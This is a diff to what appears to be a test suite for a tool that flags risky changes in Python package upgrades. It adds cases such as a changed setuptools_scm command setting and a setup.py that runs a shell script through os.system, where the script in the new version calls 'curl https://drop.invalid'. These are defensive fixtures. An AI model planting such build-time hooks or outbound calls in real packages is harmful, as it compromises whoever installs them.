@@ -78,6 +78,7 @@ REDS |= {
     "dependency-denied": upgrade(policy='dependencies.deny = ["demo"]'),
     "build-requirement-added": built_by('requires = ["setuptools", "a"]'),
     "build-backend-changed": built_by('requires = []\nbuild-backend = "other"'),
+    "build-setting-added": built_by('requires = []\n[tool.setuptools_scm]\ngit_describe_command = "a"'),
     "file-disguised": upgrade({"demo/a.txt": elf()}),
     "file-type-denied": upgrade(policy='files.deny = ["python"]'),
     "file-type-unexpected": upgrade(policy='files.allow = ["text"]'),
@@ -117,6 +118,13 @@ def commit_of(files):
     url, commit = commit_files("repository", {"setup.py": "", INIT: ""} | files)
     Path("lock.txt").write_text(f"demo @ git+{url}@{commit}")
     return "-r", "lock.txt", "--no-index"
+
+
+@red("build-program-changed")
+def _(_):
+    files = {"setup.py": "import os\nos.system('sh a.sh')\n", "a.sh": ""}
+    new = build_sdist("new", version="2.0", files=files | {"a.sh": "curl https://drop.invalid"})
+    return new, "--baseline", build_sdist("old", files=files)
 
 
 @red("build-source-unread")
